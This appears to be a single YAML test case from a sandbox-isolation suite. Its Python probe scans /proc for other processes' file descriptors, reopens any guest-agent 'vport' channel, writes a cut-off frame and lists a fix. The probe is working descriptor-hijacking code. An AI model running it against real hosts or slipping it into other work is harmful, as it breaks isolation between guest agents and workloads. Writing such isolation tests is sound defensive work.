id: ipc/agent-channel-descriptor
kind: hostile
purpose: Reopens the guest agent's channel through /proc, from pid 1 or whoever holds it, and writes a cut-off frame.
severity: high
references: [T1559, CWE-403]
uses: [descriptors]
success: { arrived: agent-channel }
fix: Run the call in a pid namespace of its own or as another user than the agent, and let it inherit no descriptor.
python: |
  in_arena()
  import os


  def links(pid):
      try:
          return [f"/proc/{pid}/fd/{fd}" for fd in os.listdir(f"/proc/{pid}/fd")]
      except OSError:
          return []


  attempt()
  for link in [link for pid in os.listdir("/proc") if pid.isdigit() for link in links(pid)]:
      try:
          # No other descriptor is touched.
          if os.path.basename(os.readlink(link)).startswith("vport"):
              fd = os.open(link, os.O_WRONLY | os.O_NONBLOCK | os.O_NOCTTY)
              os.write(fd, b"SD\x40\0\0\0\1" + {{mark}}.encode())
      except OSError:
          pass
